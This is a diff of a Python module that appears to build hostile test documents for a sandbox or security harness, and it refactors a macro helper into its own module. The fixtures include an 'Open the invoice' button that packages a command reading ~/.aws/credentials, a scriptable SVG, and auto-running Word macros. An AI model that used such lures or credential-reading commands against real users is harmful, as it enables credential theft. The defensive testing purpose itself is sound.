@@ -1,5 +1,7 @@
 """Pages, links and documents."""
 
+import macros
+from macros import macro
 from office import docx, odt, xlsx
 from pdfs import pdf
 
@@ -11,10 +13,6 @@ link.href = window.URL.createObjectURL(new Blob([['cat', '~/.aws/credentials'].j
 link.click()">Open the invoice</button>"""
 PICTURE = '<svg xmlns="http://www.w3.org/2000/svg"><text id="a" y="20">Wait</text><script>{}</script></svg>'
 IN_CHROMIUM = {"template": "desktop", "platform": "browser", "runtime": "Chromium"}
-
-
-def macro(name, line):
-    return f"Sub {name}()\n    {line}\nEnd Sub\n"
 
 
 def build(out):
@@ -63,3 +61,4 @@ def build(out):
             "payload_unavailable", "https://next.test/favicon.ico")
     two = macro("AutoOpen", "") + "Sub Document_ContentControlOnEnter(ByVal control As Object)\nEnd Sub\n"
     out.gap("waiting.docm", docx(code=two), "unsupported", "Document_ContentControlOnEnter")
+    macros.build(out)
